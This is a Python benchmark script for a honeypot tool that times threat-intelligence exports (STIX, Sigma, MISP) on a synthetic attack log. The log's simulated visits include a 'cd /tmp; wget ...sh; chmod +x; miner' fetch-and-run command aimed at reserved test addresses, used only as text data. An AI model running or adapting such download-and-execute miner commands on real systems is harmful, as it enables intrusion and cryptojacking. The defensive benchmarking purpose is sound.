"""CPU and memory of the STIX, Sigma and MISP exports and of the MISP feed, beside those of a released Honeywing.

Each version imports the same made-up log, in which every visit is an attack of its own with a password and a URL, and
exports its own state. The log has reserved addresses, and is only ever text.

    python benchmarks/exporting.py --released CHECKOUT
"""

import argparse
import random
import subprocess
import sys
import tempfile
from pathlib import Path

from importing import START, cost_of

from honeywing.visits.cowrie import lines_of
from honeywing.visits.record import Command, Credential, File, Visit

FORMATS = ("stix", "sigma", "misp", "feed")
WORDS = """
    alter anchor border button candle center corner dinner finger garden hammer harbor ladder letter lantern master
    matter meter mirror number order painter paper pattern pencil planet printer reader river sister silver spider
    station summer table timber tower under water winter
""".split()  # noqa: SIM905


def write_log(path, count):
    """Masking keeps plain words, so four of them make each signature differ."""
    with path.open("wb") as file:
        for n, number in enumerate(random.Random(0).sample(range(len(WORDS) ** 4), count)):
            one, two, three, four = (WORDS[number // len(WORDS) ** place % len(WORDS)] for place in range(4))
            at, url = START + n, f"http://203.0.113.{n % 250}/{n:x}.sh"
            lines = ["uname -a", f"cd /tmp; wget {url}; chmod +x {n:x}.sh; miner --{one}-{two} --pool-{three}-{four}"]
            visit = Visit(
                id=f"{n:012x}",
                sensor="bench",
                protocol="telnet",
                src_ip=f"192.0.2.{n % 250}",
                started=at,
                ended=at + 9,
                credentials=[Credential(at + 1, "root", f"{one}{n % 100}", accepted=True)],
                commands=[Command(at + 2, line) for line in lines],
                files=[File(at + 3, url=url)],
            )
            file.write(lines_of(visit))


def measure(command, log, folder):
    state, costs = folder / "state", {}
    subprocess.run([*command, "import", log, "--state", state], check=True)
    for name in FORMATS:
        flags = ["--format", "misp", "--out", folder / "feed"] if name == "feed" else ["--format", name]
        process = subprocess.Popen([*command, "export", "--state", state, *flags], stdout=subprocess.DEVNULL)
        costs[name] = cost_of(process)
    return costs


def main():
    parser = argparse.ArgumentParser(description=__doc__, formatter_class=argparse.RawDescriptionHelpFormatter)
    parser.add_argument("--signatures", type=int, default=100_000)
    parser.add_argument("--released", type=Path, metavar="CHECKOUT", help="the source of a released version")
    options = parser.parse_args()
    commands = {"now": [sys.executable, "-m", "honeywing"]}
    if options.released:
        commands["released"] = ["env", f"PYTHONPATH={options.released.resolve() / 'src'}", *commands["now"]]
    with tempfile.TemporaryDirectory() as scratch:
        write_log(log := Path(scratch, "cowrie.json"), options.signatures)
        costs = {name: measure(command, log, Path(scratch, name)) for name, command in commands.items()}
    print(
        f"\n{'':8}{'CPU s':>8}{'MiB':>6}"
        + (f"{'released':>10}{'MiB':>6}{'times as fast':>15}" if options.released else "")
    )
    for name, now in costs["now"].items():
        line = f"{name:8}{now.cpu_seconds:8.1f}{now.mib:6.0f}"
        if before := costs.get("released", {}).get(name):
            line += f"{before.cpu_seconds:10.1f}{before.mib:6.0f}{before.cpu_seconds / now.cpu_seconds:15.1f}"
        print(line)


if __name__ == "__main__":
    main()
